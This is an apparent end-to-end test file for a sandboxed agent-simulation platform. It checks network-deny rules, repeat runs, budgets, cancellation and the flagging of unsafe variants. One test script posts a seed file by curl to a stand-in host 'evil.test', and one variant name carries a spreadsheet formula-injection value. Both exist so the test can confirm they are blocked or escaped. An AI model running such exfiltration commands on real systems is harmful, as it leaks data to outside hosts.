import { expect, test } from 'vitest'
import { useConnectedPlatform, webServer } from '../e2e/internet.ts'
import { sh } from '../e2e/platform.ts'
import { settingsOf } from '../e2e/runs.ts'

const platform = useConnectedPlatform()
const leftOver = async () => [
  ...(await Array.fromAsync(platform.catnap.sandboxes.list())),
  ...(await Array.fromAsync(platform.catnap.checkpoints.list())),
]

test('2 variants × 5 repeats start from identical state, let no request out, and single out the unsafe variant', async () => {
  const { simulations, runs } = platform.catnap
  const server = await webServer()
  const rules = [{ host: 'tool.test', action: 'respond', response: { body: 'made up' } }]
  const script = `echo "\\"$(cat seed) $(cat $CATNAP_INPUT | tr -d '"')\\"" >$CATNAP_OUTPUT; echo used >>seed; curl -s ${server.url('tool.test')}
    [ $MODE = safe ] || curl -s -d @seed ${server.url('evil.test')}; true`
  const { id } = await simulations.start({
    run: settingsOf(script, {
      sandbox: { network: { default: 'deny', rules } },
      input: { a: 1 },
      guardrails: { validator: { cmd: 'echo \'{"score": 0.75}\'' } },
    }),
    setup: { cmd: 'cat /proc/sys/kernel/random/uuid >seed' },
    variants: [
      { name: 'safe', env: { MODE: 'safe' }, input: { b: 2 } },
      { name: '=unsafe', env: { MODE: 'unsafe' }, input: { b: 2 } },
    ],
    repeats: 5,
    concurrency: 3,
  })
  await expect.poll(async () => (await simulations.get(id)).ended, { timeout: 300_000 }).toBeGreaterThan(0)
  await platform.killWorker()
  const { state, stateReason, report } = await simulations.wait(id)
  expect([state, stateReason, server.sockets, platform.asked]).toEqual(['succeeded', null, [], []])
  expect(report).toMatchObject({
    regressed: true,
    variants: [
      {
        name: 'safe',
        runs: 5,
        successRate: 1,
        successInterval: [expect.closeTo(0.566), 1],
        score: 0.75,
        requests: 1,
        unsafe: false,
        regressions: [],
      },
      {
        runs: 5,
        successRate: 0,
        findings: { network: 5 },
        unsafe: true,
        regressions: [expect.stringMatching(/network in 5 of 5/), expect.stringMatching(/0%, against 100%/)],
        firstDifference: { step: { shape: 'start curl' }, otherStep: null },
      },
    ],
  })
  const { trials } = await simulations.export(id)
  const ended = await Promise.all(trials.map(({ runId }) => runs.get(runId)))
  expect([...new Set(ended.map(({ output }) => output))]).toEqual([expect.stringMatching(/^[0-9a-f-]{36} {a:1,b:2}$/)])
  expect(new Set(ended.map(({ sandboxId }) => sandboxId)).size).toBe(10)
  const atOnce = ended.map(
    ({ startedAt: at }) => ended.filter(({ startedAt, endedAt }) => startedAt <= at && at < endedAt).length,
  )
  expect(Math.max(...atOnce)).toBe(3)
  expect((await simulations.exportCsv(id)).split('\r\n')[2]).toMatch(/^"'=unsafe","1",1,"rn\w+","blocked"/)
  await expect.poll(leftOver).toEqual([])
})

test('a simulation stops at its budget, can be cancelled, and fails with its set-up', async () => {
  const { simulations, runs } = platform.catnap
  const sandbox = await platform.sandbox()
  await sh(sandbox, 'touch mine')
  const { id: checkpoint } = await sandbox.checkpoint()
  await sandbox.delete()
  const network = { default: 'deny', rules: [{ host: 'tool.test', action: 'respond', response: {} }] }
  const settings = (cmd, more) => ({
    run: settingsOf(cmd, { sandbox: { checkpoint, network } }),
    variants: [{ name: 'only' }],
    repeats: 9,
    ...more,
  })

  expect(
    await simulations.run(settings('ls mine && curl -s tool.test', { concurrency: 1, budget: { maxRequests: 2 } })),
  ).toMatchObject({
    state: 'cancelled',
    stateReason: expect.stringContaining('maxRequests'),
    ended: 2,
    setupRunId: null,
    report: { variants: [{ succeeded: 2 }] },
  })
  expect(await simulations.run(settings('sleep 999', { concurrency: 2, budget: { maxSeconds: 3 } }))).toMatchObject({
    stateReason: expect.stringContaining('maxSeconds'),
    report: { variants: [{ runs: 0 }] },
  })
  const { id } = await simulations.start(settings('sleep 999', { concurrency: 2 }))
  await expect.poll(async () => (await runs.queue()).running).toBe(2)
  expect(await simulations.cancel(id)).toMatchObject({ state: 'cancelled', ended: 2 })
  await simulations.delete(id)
  expect(await simulations.run(settings('true', { setup: { cmd: 'exit 7' } }))).toMatchObject({
    state: 'failed',
    stateReason: expect.stringMatching(/set-up.*status 7/),
  })
  expect(await Array.fromAsync(simulations.list())).not.toContainEqual(expect.objectContaining({ id }))
  await platform.catnap.checkpoints.delete(checkpoint)
  await expect.poll(leftOver).toEqual([])
})
